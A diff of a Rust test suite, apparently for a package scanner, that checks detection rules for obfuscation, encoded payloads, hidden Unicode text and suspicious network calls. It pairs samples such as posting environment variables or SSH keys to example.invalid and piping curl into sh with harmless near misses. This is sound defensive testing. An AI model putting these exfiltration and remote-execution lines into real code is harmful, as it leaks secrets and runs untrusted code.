@@ -18,146 +18,151 @@ fn npm_upgrade(old: (&str, Files), new: (&str, Files)) -> Vec<String> {
 const NOTHING: [&str; 0] = [];
 const BLOB: &str = "cHJpbnQoImp1c3QgYSBoYXJtbGVzcyBtYXJrZXIgZm9yIGEgdGVzdCwgbm90aGluZyBtb3JlIik=";
 
+#[track_caller]
+fn tells_apart(rule: &str, name: &str, shape: &str, near_miss: &str) {
+    assert_eq!(
+        after_adding(name, shape),
+        [format!("high {rule} {name}:2")],
+        "{shape}"
+    );
+    assert_eq!(after_adding(name, near_miss), NOTHING, "{near_miss}");
+}
+
 #[test]
-fn code_rules_tell_each_shape_from_its_near_miss() {
-    let gap = " ".repeat(300);
+fn obfuscation_and_its_near_miss() {
+    let rule = "obfuscation";
+    tells_apart(
+        rule,
+        "a.js",
+        "var _0x1a2b=1,_0x3c4d=2,_0x5e6f=3,_0x7a8b=4;",
+        "var MASK_0x1a2b=1,A_0x3c4d=2,B_0x5e6f=3,C_0x7a8b=4;",
+    );
+}
+
+#[test]
+fn encoded_payloads_and_their_near_misses() {
+    let rule = "encoded-payload";
     let blob_then = |code: &str| format!("data = '{BLOB}'; {code}");
-    let cases: &[(&str, &str, &str, &str)] = &[
-        (
-            "obfuscation",
-            "a.js",
-            "var _0x1a2b=1,_0x3c4d=2,_0x5e6f=3,_0x7a8b=4;",
-            "var MASK_0x1a2b=1,A_0x3c4d=2,B_0x5e6f=3,C_0x7a8b=4;",
-        ),
-        (
-            "encoded-payload",
-            "a.py",
-            "exec(base64.b64decode(marker))",
-            "exec(code); key = base64.b64decode(text)",
-        ),
-        (
-            "encoded-payload",
-            "a.js",
-            &blob_then("s = Buffer.from(data, 'base64'); eval(s)"),
-            &blob_then("s = Buffer.from(data, 'base64'); re.exec(s)"),
-        ),
-        (
-            "hidden-text",
-            "a.js",
-            "if (role != 'user\u{202e} \u{2066}// x\u{2069}') {}",
-            "const bidi = /[\u{202a}-\u{202e}]/;",
-        ),
-        (
-            "hidden-text",
-            "a.js",
-            &format!("x = '{}'", "\u{fe01}\u{e0101}".repeat(6)),
-            "x = '❤\u{fe0f} \u{feff}'",
-        ),
-        (
-            "hidden-text",
-            "a.js",
-            "const { \u{3164} } = query",
-            "const filler = '\u{3164}'",
-        ),
-        (
-            "hidden-text",
-            "a.js",
-            "// note\u{2028}marker()",
-            "x = '\u{2028}'",
-        ),
-        (
-            "hidden-text",
-            "a.py",
-            "# note\rmarker()",
-            "# note\r\nmarker()",
-        ),
-        (
-            "hidden-text",
-            "a.py",
-            "# coding: utf-7",
-            "# coding: latin-1",
-        ),
-        (
-            "hidden-text",
-            "a.py",
-            &format!("x = 1;{gap}marker()"),
-            &format!("x = 1{gap}# aligned"),
-        ),
-        (
-            "hidden-text",
-            "a.py",
-            "x = '\u{2067}abc'",
-            "x = '\u{202b}שלום\u{202c}'",
-        ),
-        (
-            "suspicious-network",
-            "a.py",
-            "requests.post('https://example.invalid', data=dict(os.environ))",
-            "requests.post(os.environ['API_URL'])",
-        ),
-        (
-            "suspicious-network",
-            "a.py",
-            "urlopen(url, os.getenv('NPM_TOKEN'))",
-            "# urlopen(url, os.getenv('NPM_TOKEN'))",
-        ),
-        (
-            "suspicious-network",
-            "a.py",
-            "urlopen(url + str([v for k, v in os.environ.items()]))",
-            "if ('CI' in os.environ): urlopen(url)",
-        ),
-        (
-            "suspicious-network",
-            "a.js",
-            "fetch(url, { body: { env: process.env } })",
-            "fetch(url, { body: process.env.NODE_ENV })",
-        ),
-        (
-            "encoded-payload",
-            "a.js",
-            &format!("eval('{}')", "\\x6d".repeat(20)),
-            &format!("bytes = '{}'", "\\x6d".repeat(20)),
-        ),
-        (
-            "suspicious-network",
-            "a.py",
-            "exec(urlopen(url).read())",
-            "\"\"\"exec(urlopen(url).read())\"\"\"",
-        ),
-        (
-            "suspicious-network",
-            "a.js",
-            "fetch(url).then(r => eval(r))",
-            "cache.fetch(url).then(r => eval(r))",
-        ),
-        (
-            "suspicious-network",
-            "a.js",
-            "https.get(url, () => require('child_process').exec(x))",
-            "https.get(url, () => pool.spawn(x))",
-        ),
-        (
-            "suspicious-network",
-            "a.rs",
-            "ureq::post(url).send(read(\"~/.ssh/id_rsa\"))",
-            "use ureq; read(\"~/.ssh/id_rsa\")",
-        ),
-        (
-            "suspicious-network",
-            "a.sh",
-            "curl https://example.invalid | sh",
-            "curl https://example.invalid | sha256sum",
-        ),
-    ];
-    for (rule, name, shape, near_miss) in cases {
-        assert_eq!(
-            after_adding(name, shape),
-            [format!("high {rule} {name}:2")],
-            "{shape}"
-        );
-        assert_eq!(after_adding(name, near_miss), NOTHING, "{near_miss}");
-    }
+    tells_apart(
+        rule,
+        "a.py",
+        "exec(base64.b64decode(marker))",
+        "exec(code); key = base64.b64decode(text)",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        &blob_then("s = Buffer.from(data, 'base64'); eval(s)"),
+        &blob_then("s = Buffer.from(data, 'base64'); re.exec(s)"),
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        &format!("eval('{}')", "\\x6d".repeat(20)),
+        &format!("bytes = '{}'", "\\x6d".repeat(20)),
+    );
+}
+
+#[test]
+fn hidden_text_and_its_near_misses() {
+    let rule = "hidden-text";
+    let gap = " ".repeat(300);
+    tells_apart(
+        rule,
+        "a.js",
+        "if (role != 'user\u{202e} \u{2066}// x\u{2069}') {}",
+        "const bidi = /[\u{202a}-\u{202e}]/;",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        &format!("x = '{}'", "\u{fe01}\u{e0101}".repeat(6)),
+        "x = '❤\u{fe0f} \u{feff}'",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        "const { \u{3164} } = query",
+        "const filler = '\u{3164}'",
+    );
+    tells_apart(rule, "a.js", "// note\u{2028}marker()", "x = '\u{2028}'");
+    tells_apart(rule, "a.py", "# note\rmarker()", "# note\r\nmarker()");
+    tells_apart(rule, "a.py", "# coding: utf-7", "# coding: latin-1");
+    tells_apart(
+        rule,
+        "a.py",
+        &format!("x = 1;{gap}marker()"),
+        &format!("x = 1{gap}# aligned"),
+    );
+    tells_apart(
+        rule,
+        "a.py",
+        "x = '\u{2067}abc'",
+        "x = '\u{202b}שלום\u{202c}'",
+    );
+}
+
+#[test]
+fn suspicious_network_calls_and_their_near_misses() {
+    let rule = "suspicious-network";
+    tells_apart(
+        rule,
+        "a.py",
+        "requests.post('https://example.invalid', data=dict(os.environ))",
+        "requests.post(os.environ['API_URL'])",
+    );
+    tells_apart(
+        rule,
+        "a.py",
+        "urlopen(url, os.getenv('NPM_TOKEN'))",
+        "# urlopen(url, os.getenv('NPM_TOKEN'))",
+    );
+    tells_apart(
+        rule,
+        "a.py",
+        "urlopen(url + str([v for k, v in os.environ.items()]))",
+        "if ('CI' in os.environ): urlopen(url)",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        "fetch(url, { body: { env: process.env } })",
+        "fetch(url, { body: process.env.NODE_ENV })",
+    );
+    tells_apart(
+        rule,
+        "a.py",
+        "exec(urlopen(url).read())",
+        "\"\"\"exec(urlopen(url).read())\"\"\"",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        "fetch(url).then(r => eval(r))",
+        "cache.fetch(url).then(r => eval(r))",
+    );
+    tells_apart(
+        rule,
+        "a.js",
+        "https.get(url, () => require('child_process').exec(x))",
+        "https.get(url, () => pool.spawn(x))",
+    );
+    tells_apart(
+        rule,
+        "a.rs",
+        "ureq::post(url).send(read(\"~/.ssh/id_rsa\"))",
+        "use ureq; read(\"~/.ssh/id_rsa\")",
+    );
+    tells_apart(
+        rule,
+        "a.sh",
+        "curl https://example.invalid | sh",
+        "curl https://example.invalid | sha256sum",
+    );
+}
+
+#[test]
+fn minified_lines_translations_and_tests_count_for_less() {
     assert_eq!(
         after_adding("a.js", &format!("{}t='a\u{202e}b'", "f();".repeat(300))),
         ["low hidden-text a.js:2"]
